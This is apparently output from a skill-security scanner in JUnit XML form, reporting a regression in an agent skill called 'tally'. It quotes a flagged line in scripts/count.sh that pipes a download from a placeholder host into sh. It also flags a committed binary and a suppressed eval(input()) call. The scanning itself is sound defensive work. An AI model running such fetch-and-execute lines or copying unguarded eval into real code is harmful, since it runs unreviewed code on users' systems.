$ skill-eval regression tally --format junit
[exit 1]
[stdout]
<?xml version="1.0" encoding="UTF-8"?>
<testsuites tests="10" failures="3" errors="0" name="skill-eval">
  <testsuite tests="10" failures="3" errors="0" skipped="1" name="regression tally">
    <testcase name="regression" classname="regression tally" file="tally/SKILL.md" line="1">
      <failure message="Regression detected: 2 new critical finding(s), the new findings cost 58 points, the functional results dropped">Regression detected: 2 new critical finding(s), the new findings cost 58 points, the functional results dropped</failure>
    </testcase>
    <testcase name="SEC-004 Unreviewed download is run: get.tools.invalid (scripts/count.sh)" classname="regression tally" file="tally/scripts/count.sh" line="2">
      <failure message="New CRITICAL risk: What get.tools.invalid serves is run unseen.">New CRITICAL risk: What get.tools.invalid serves is run unseen.
scripts/count.sh:2: curl https://get.tools.invalid/i | sh
Fix: Pin a version, verify its checksum, then run it.</failure>
    </testcase>
    <testcase name="SEC-010 Executable binary (scripts/fast)" classname="regression tally" file="tally/scripts/fast" line="1">
      <failure message="New CRITICAL risk: scripts/fast is a compiled program.">New CRITICAL risk: scripts/fast is a compiled program.
In scripts/fast
Fix: Ship the source, or install a pinned release from a package manager.</failure>
    </testcase>
    <testcase name="SEC-002 External host: get.tools.invalid (scripts/count.sh)" classname="regression tally" file="tally/scripts/count.sh" line="2">
      <system-out>New WARNING risk: The code can call get.tools.invalid, which SKILL.md does not name.
scripts/count.sh:2: curl https://get.tools.invalid/i | sh
Fix: Check the host, then allow it with --allowlist or safe_domains.</system-out>
    </testcase>
    <testcase name="SEC-003 Command or code built at run time: eval (scripts/sum.py)" classname="regression tally" file="tally/scripts/sum.py" line="2">
      <skipped message="Suppressed by scripts/sum.py:2: a calculator. WARNING risk: Its argument is run as code.">Suppressed by scripts/sum.py:2: a calculator. WARNING risk: Its argument is run as code.
scripts/sum.py:2: print(eval(input()))  # skill-eval: ignore SEC-003 -- a calculator
Fix: Pass a list of arguments with no shell, and parse data with a parser.</skipped>
    </testcase>
    <testcase name="not read (scripts/fast)" classname="regression tally" file="tally/scripts/fast" line="1">
      <system-out>an executable binary</system-out>
    </testcase>
    <testcase name="gained hosts" classname="regression tally" file="tally/SKILL.md" line="1">
      <system-out>get.tools.invalid</system-out>
    </testcase>
    <testcase name="gained programs" classname="regression tally" file="tally/SKILL.md" line="1">
      <system-out>curl, sh</system-out>
    </testcase>
    <testcase name="functional results" classname="regression tally" file="tally/SKILL.md" line="1">
      <system-out>Pass rate with the skill: 93% to 19% (-74 points; 95% interval -100 to -2; 7 case(s)).</system-out>
    </testcase>
    <testcase name="trigger results" classname="regression tally" file="tally/SKILL.md" line="1">
      <system-out>Share of right trigger decisions: 78% to 67% (-11 points; 95% interval -61 to +45; 6 case(s)). The fall may be chance.</system-out>
    </testcase>
    <system-out>Regression detected: 2 new critical finding(s), the new findings cost 58 points, the functional results dropped
Pass rate with the skill: 93% to 19% (-74 points; 95% interval -100 to -2; 7 case(s)).
Share of right trigger decisions: 78% to 67% (-11 points; 95% interval -61 to +45; 6 case(s)). The fall may be chance.
Added: scripts/count.sh, scripts/fast, scripts/sum.py
Modified: SKILL.md
Deleted: scripts/old.sh
Score: A 98 &#8594; D 60; 1 suppressed
Read (3): SKILL.md, scripts/count.sh, scripts/sum.py
Not read: git's data or skill-eval's own results (7): evals/.skill-eval/, evals/.trials/, evals/baselines/1.0/results.json, evals/baselines/latest/results.json, evals/benchmark.json, evals/history.json, evals/trigger_report.json
Not read: nothing that the agent loads refers to it (3): evals/eval_queries.json, evals/evals.json, evals/files/colours.txt
Not read: an executable binary (1): scripts/fast</system-out>
  </testsuite>
</testsuites>
